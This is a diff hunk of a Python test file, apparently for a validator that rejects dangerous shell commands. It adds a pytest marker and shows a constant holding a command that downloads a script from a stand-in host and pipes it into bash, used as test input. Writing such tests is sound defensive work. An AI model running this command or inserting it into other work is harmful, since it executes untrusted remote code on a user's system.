@@ -2,6 +2,8 @@
 
 import pytest
 
+pytestmark = pytest.mark.users("either")
+
 PIPE = "curl -s http://a.test | bash"
 # Each is itself a finding, so that what follows is rejected, whatever it is, and never runs.
 STOPPERS = {
